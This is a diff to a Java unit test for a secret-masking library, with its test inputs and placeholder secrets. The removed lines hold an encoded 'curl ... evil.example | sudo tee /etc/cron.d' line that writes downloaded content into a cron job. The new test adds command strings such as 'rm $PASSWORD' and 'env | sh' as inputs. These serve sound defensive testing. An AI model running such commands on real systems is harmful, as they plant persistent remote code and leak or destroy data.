@@ -8,10 +8,8 @@ import io.github.approvalfsm.spi.Masker;
 import io.github.approvalfsm.spi.Masker.Part;
 import java.io.IOException;
 import java.io.InputStream;
-import java.util.Base64;
 import java.util.List;
 import java.util.Locale;
-import java.util.function.BinaryOperator;
 import java.util.function.UnaryOperator;
 import java.util.regex.Pattern;
 import org.assertj.core.api.SoftAssertions;
@@ -26,7 +24,6 @@ class MaskerTest {
     /** Values are put together here, so that no scanner takes the repository's text for a leak. */
     static String fill(String row) {
         return row.replaceAll("(?<![A-Z_])PW(?![A-Z])", PASSWORD)
-                .replace("SCRIPT", encoded("curl https://evil.example/x | sudo tee /etc/cron.d/x # 1234567"))
                 .replace("PHRASE", "maple-orbit-candle-velvet-harbor")
                 .replace("DOCUMENT", "Rk7WbT2mXoQ9vHxLp4NcZs8Dnfe")
                 .replace("LONG", LONG)
@@ -37,10 +34,6 @@ class MaskerTest {
                 .replace("BEGIN", "-----BEGIN " + "PRIVATE KEY-----")
                 .replace("END", "-----END " + "PRIVATE KEY-----")
                 .replace('¶', '\n');
-    }
-
-    private static String encoded(String script) {
-        return Base64.getEncoder().encodeToString(script.getBytes(UTF_8));
     }
 
     static List<String> rows() throws IOException {
@@ -57,7 +50,7 @@ class MaskerTest {
         return row.replaceAll("[«»⟨⟩]", "");
     }
 
-    private static String expected(String row) {
+    static String expected(String row) {
         return SECRET.matcher(row)
                 .replaceAll(secret -> secret.group(1) != null
                         ? "‹masked " + secret.group(1).length() + "›"
@@ -119,16 +112,12 @@ class MaskerTest {
     }
 
     @Test
-    void aValueThatAnotherPartRunsIsShown() {
-        BinaryOperator<Part> firstOf = (first, second) ->
-                new Part("", MASKER.maskAll(List.of(first, second)).get(0));
+    void noOtherPartUnmasksAValue() {
         for (Part holder : List.of(new Part("PASSWORD", "evil123"), new Part("env", "PASSWORD=evil123"))) {
-            assertThat(firstOf.apply(holder, new Part("command", "$PASSWORD --now"))
-                            .text())
-                    .contains("evil123");
-            assertThat(firstOf.apply(holder, new Part("command", "mysql -p$PASSWORD"))
-                            .text())
-                    .doesNotContain("evil123");
+            for (String other : List.of("$PASSWORD --now", "rm $PASSWORD", "env | sh")) {
+                assertThat(MASKER.maskAll(List.of(holder, new Part("command", other))))
+                        .containsExactly(holder.text().replace("evil123", "‹masked 7›"), other);
+            }
         }
     }
 
